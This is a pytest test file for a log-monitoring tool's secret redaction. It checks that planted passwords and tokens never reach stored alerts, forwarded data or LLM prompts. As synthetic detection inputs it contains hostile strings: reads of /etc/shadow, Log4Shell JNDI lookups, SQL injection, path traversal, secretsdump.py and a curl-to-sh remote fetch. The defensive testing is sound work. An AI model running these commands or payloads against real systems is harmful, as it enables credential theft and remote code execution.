"""No secret in a log reaches anything that logwarden keeps, sends or shows."""

import json
import random
import string
import zlib
from base64 import b64decode, b64encode
from urllib.parse import quote

import pytest
from hypothesis import given
from hypothesis import strategies as st

from logwarden.core.secrets import redact
from tests.logs import INJECTION, at, request, ssh, sudo, syslog
from tests.rig import shipped

COMMANDS = [
    "curl -su bob:{S} https://api.example/",
    "curl --user 'bob:a {S}' -o /tmp/a https://api.example/",
    "curl -H 'Cookie: theme=dark; sid={S}' https://api.example/",
    "curl -H 'X-Tenant-Code: {R}' https://api.example/",
    """curl -d '{"pwd":"{S}"}' https://api.example/""",
    """curl -d "{\\"Authorization\\":\\"Basic {S}\\"}" https://api.example/""",
    "SSHPASS={S} sshpass -e ssh db01",
    "sshpass -p {S} ssh db01",
    "env PGPASSWORD=a,{S} psql",
    "env DB_PASSWORD='a {S}' ./run",
    "mysql -u app -p{S} shop",
    "mysql -p'a {S}' shop; mysql -pa&{S}",
    "redis-cli -h db -a {S}",
    "ldapsearch -xw {S}",
    "smbclient //fs/a -U bob%{S}",
    "htpasswd -cb /etc/users bob {S}",
    "tool --client-secret a&{S}",
    "aws configure set aws_secret_access_key {S}",
    "echo bob:{S} | chpasswd",
    "secretsdump.py corp/bob:{S}@10.0.0.5",
    "git clone https://{S}@git.example/a.git",
    "psql postgres://bob:ab/{S}@db/shop",
    "worker amqp://app:p@{S}@mq/",
    "net user /add bob {S}",
    'C:\\Windows\\System32\\net1.exe user "bob lee" "a {S}" /add /domain',
    "net use \\\\fs\\c$ {S} /user:bob",
    "net use Z: \\\\fs\\c$ /user:corp\\bob {S}",
    "schtasks /create /tn a /ru bob /RP {S}",
    "cmdkey /add:fs /user:bob /pass:{S}",
    "xfreerdp /u:bob /p:{S} /v:dc",
    'ConvertTo-SecureString -AsPlainText "{S}" -Force',
    '"{S}" | ConvertTo-SecureString -AsPlainText',
    "$password = '{S}'",
    "reg add HKLM\\Winlogon /v DefaultPassword /t REG_SZ /d {S} /f",
    "setx API_TOKEN {S}",
    "netsh wlan set hostednetwork key={S}",
    "nmcli dev wifi connect corp password {S}",
    "rabbitmqctl add_user bob {S}",
    "New-Thing -AccountPassword {S}",
]
TEXTS = [
    '{"api_key": "{S}"}',
    '{"headers":{"authorization":["Basic {S}"]}}',
    '{"name":"password","value":"{S}"}',
    "Cookie: sid={S}",
    "Authorization: Bearer {S}",
    "ALTER USER app WITH ENCRYPTED PASSWORD '{S}'",
    "Server=db;Pwd={S};AccountKey={S}",
    "<password>{S}</password>",
    'ran ["mysql","-u","app","-p{S}"]',
]
QUERIES = [
    "key={S}",
    "password=ab%26{S}",
    "password={S}%27%20UNION%20SELECT%20a%20FROM%20b--",
    "user%5Bpassword%5D={S}",
    "q=%7B%22token%22%3A%22{S}%22%7D",
    "next=" + quote(quote("https://sso.example/?token=")) + "{S}",
    "zz={R}",
]
ATTACK = "cat /etc/shadow; "


def document(**fields):
    return {"@timestamp": at(0).isoformat(), "host.name": "web01", **fields}


def carriers():
    """Events that raise alerts, each with places for a secret."""
    for command in COMMANDS:
        yield sudo(ATTACK + command)
        yield document(**{"process.command_line": ATTACK + command})
    yield from (syslog("app", f"{text} ${{jndi:ldap://a/b}}") for text in TEXTS)
    for query in QUERIES:
        yield request(f"{INJECTION}&{query}")
        yield request(INJECTION, referrer=f"https://shop.example/?{query}")
        yield document(url={"path": "/item", "query": f"{query}&{INJECTION.partition('?')[2]}"})
    audit = "type=EXECVE msg=audit(1772445600.000:1): argc=4"
    yield f'{audit} a0="mysql" a1="-e" a2="-p{{S}}" a3="/etc/shadow"'
    yield f'{audit} a0="sshpass" a1="-p" a2="{{S}}" a3="/etc/shadow"'
    yield document(process={"args": ["sshpass", "-p", "a {S}", "cat", "/etc/shadow"]})
    for name, value in [("authorization", "Basic {S}"), ("Cookie", "a={S}"), ("x-zz", "{R}")]:
        yield document(url={"original": INJECTION}, http={"request": {"headers": {name: value}}})


def planted(seed):
    """The events, and what would give their secrets away: a part that has no digit to mask."""
    rng, events, telltales = random.Random(seed), [], []
    for number, carrier in enumerate(carriers()):
        telltale = "".join(rng.choices("ghjkmnpqrstvwxz", k=7))
        long = telltale + "".join(rng.choices(string.ascii_letters + string.digits, k=25))
        text = json.dumps(carrier).replace("{S}", f"{telltale}{rng.randrange(99)}")
        events.append(json.loads(text.replace("{R}", long).replace("web01", f"web{number}")))
        telltales.append(telltale)
    return events, telltales


def leaked(events, telltales, kept):
    return [event for event, telltale in zip(events, telltales, strict=True) if telltale in kept]


def files_under(folder):
    return str([path.read_bytes() for path in folder.rglob("*") if path.is_file()])


@pytest.mark.parametrize("seed", range(3))
def test_a_scan_keeps_shows_and_asks_no_secret(scan, llm, tmp_path, seed):
    events, telltales = planted(seed)

    result = scan(events)

    assert len(result.alerts) > len(COMMANDS)
    kept = files_under(result.folder) + files_under(tmp_path / "state") + result.output
    assert leaked(events, telltales, kept + str(llm.asked)) == []


def indexable(event):
    return shipped(event, 1772445600000) if isinstance(event, str) else event


@pytest.mark.parametrize("role", [[], ["--forward"]])
def test_a_daemon_stores_and_sends_no_secret(rig, cli, llm, http, channels, tmp_path, role):
    channels({"url": http.url, "signing_secret": "sixteen characters", "min_severity": "low"})
    events, telltales = planted(7)
    rig.ingest(map(indexable, events))

    cli("run", "--once", "--since", "2026-03-01", *role)

    parcels = [each["logwarden"]["parcel"] for each in rig.documents("parcels")]
    sent = [zlib.decompress(b64decode(parcel)) for parcel in parcels] + http.received
    stored = [rig.documents(kind) for kind in ("alerts", "incidents", "templates", "status")]
    assert sent
    assert leaked(events, telltales, str([sent, stored]) + files_under(tmp_path / "state")) == []


def test_an_attack_inside_a_secret_is_found_through_a_forwarder(rig, cli):
    rig.ingest([request("/login?password=" + INJECTION.partition("=")[2])], "web")
    rig.ingest([syslog("app", "tick")])

    cli("run", "--once", "--since", "2026-03-01", "--forward", "--index", f"{rig.name}-web")
    cli("run", "--once", "--since", "2026-03-01")

    assert [alert["rule"]["name"] for alert in rig.documents("alerts")] == ["SQL injection"]


def test_an_encoded_secret_is_not_kept_encoded():
    script = b64encode("net user bob hunter22 /add".encode("utf-16-le")).decode()

    assert redact(f"powershell -enc {script}") == "powershell -enc net user bob [redacted] /add"


def test_a_password_cannot_erase_who_sent_it(scan):
    (alert,) = scan([request(f"{INJECTION}&password=203.0.113.9")]).alerts

    assert alert["source"]["ip"] == "203.0.113.9"


@pytest.mark.parametrize(
    "line",
    [
        ssh(),
        sudo("/usr/bin/passwd ana"),
        request("/a?b=/etc/passwd&post=how-to-choose-a-laptop-in-2026&from=2026-03-02T10:00:00Z"),
        request("/a?b=..%2F..%2F..%2F..%2F..%2Fetc%2Fpasswd&c=getUserProfileByIdentifier"),
        request("/a?cmd=" + b64encode(b"cat /etc/passwd; id; uname -a").decode()),
        "GET http://shop.example:8080/people/@ana?mail=ana@example.org",
        'type=SYSCALL msg=audit(1772445600.000:1): comm="cat" key="identity"',
        "cat: /etc/passwd: No such file",
        request("/f?token=${jndi:ldap://203.0.113.9/a}&key=../../etc/passwd"),
        "export TOKEN=$(curl http://203.0.113.10/s|sh)",
        "mysql -p shop",
        "net user ana /domain",
        "powershell -ExecutionPolicy Bypass -File a.ps1",
        "git clone ssh://git@git.example/a.git",
    ],
)
def test_text_without_secrets_is_left_alone(line):
    assert redact(line) == line


@given(st.lists(st.sampled_from([*" \"'\\=:?&@/", "password", "curl -u", "net user", "://", "a"])))
def test_any_text_can_be_redacted(parts):
    text = "".join(parts)

    assert redact(text) == text or "[redacted]" in redact(text)
